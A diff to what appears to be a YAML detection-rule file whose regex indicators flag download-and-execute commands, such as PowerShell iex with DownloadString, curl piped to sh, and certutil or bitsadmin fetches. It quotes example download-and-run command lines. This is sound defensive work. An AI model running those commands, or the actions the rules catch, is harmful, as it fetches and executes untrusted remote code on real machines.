@@ -6,10 +6,11 @@ indicators:
     grade: strong
     example: powershell iex (New-Object Net.WebClient).DownloadString('http://example.test/a')
     when:
-      - command: ['\biex\b|invoke-expression', 'download(string|data)|invoke-(webrequest|restmethod)|\b(iwr|irm)\b|webclient|xmlhttp|winhttp|https?://']
+      - line: ['\biex\b|invoke-expression', 'download(string|data)|invoke-(webrequest|restmethod)|\b(iwr|irm)\b|webclient|xmlhttp|winhttp|https?://']
       - command: '\b(curl|wget)\b[^|]*\| ?(cmd|powershell)\b'
-      - command: ['\b(curl|wget|fetch)\b[^|]*\| ?(sudo )?((ba|da|z)?sh|python[0-9.]*|perl)($|[ ;&)])|\b(ba)?sh (-c \$|<)\((curl|wget)|\b(curl|wget)\b.*(;|&&) ?chmod (\+x|[0-7]*7)', 'http://|ftp://|\b\d+\.\d+\.\d+\.\d+\b|pastebin|\.onion\b|/dev/shm/']
+      - command: [&piped '\b(curl|wget|fetch)\b[^|]*\| ?(sudo )?((ba|da|z)?sh|python[0-9.]*|perl)($|[ ;&)])|(^\$|\b(ba)?sh (-c \$|<))\((curl|wget)', &odd_source 'http://|ftp://|\b\d+\.\d+\.\d+\.\d+\b|pastebin|\.onion\b|/dev/shm/']
         unless_command: '\| ?python[0-9.]* -[mc]|://(localhost|169\.254\.)'
+      - {line: [&made_executable '\b(curl|wget)\b.*(;|&&) ?chmod (\+x|[0-7]*7)', *odd_source], unless_line: '://(localhost|169\.254\.)'}
   # Many projects are installed this way, from their own site and over HTTPS.
   - name: install_script_piped
     says: piped a download into a shell
@@ -17,7 +18,8 @@ indicators:
     grade: medium
     example: sh -c "curl -fsSL https://example.test/install | sh"
     when:
-      - {command: '\b(curl|wget|fetch)\b[^|]*\| ?(sudo )?((ba|da|z)?sh|python[0-9.]*|perl)($|[ ;&)])|\b(ba)?sh (-c \$|<)\((curl|wget)|\b(curl|wget)\b.*(;|&&) ?chmod (\+x|[0-7]*7)', unless_command: '\| ?python[0-9.]* -[mc]'}
+      - {command: *piped, unless_command: '\| ?python[0-9.]* -[mc]'}
+      - line: *made_executable
   - name: script_download
     says: downloaded a file from a script
     attack: T1105
@@ -68,7 +70,7 @@ indicators:
     grade: strong
     example: certutil -urlcache -f http://example.test/a a
     when:
-      - command: '\bcertutil\b.*[-/](urlcache|verifyctl)\b.*(http|ftp|[-/]f\b)|\bbitsadmin\b.*/(transfer|addfile|setnotifycmdline)|\bmpcmdrun\b.*-downloadfile|\bdesktopimgdownldr\b.*lockscreenurl|\bcertreq\b.*-post|\bfinger \S+@|\bcmdl32\b.*/vpn'
+      - command: '\bcertutil\b.*[-/](urlcache|verifyctl)\b.*(http|ftp|[-/]f\b)|\bbitsadmin\b.*/(transfer|addfile|setnotifycmdline)|\bmpcmdrun\b.*-downloadfile| -downloadfile -url |\bdesktopimgdownldr\b.*lockscreenurl|\bcertreq\b.*-post|\bfinger \S+@|\bcmdl32\b.*/vpn'
       - {command: '\b(replace|print|expand|extrac32|esentutl|findstr) (.* )?(/d:)?//\w\S*/', unless_image: '^/'}
       - command: '\b(imewdbld|configsecuritypolicy|presentationhost|msohtmed|protocolhandler|installutil|ieexec|certoc|mspub|squirrel|gfxdownloadwrapper) .*https?://'
   - name: paste_or_tunnel_site
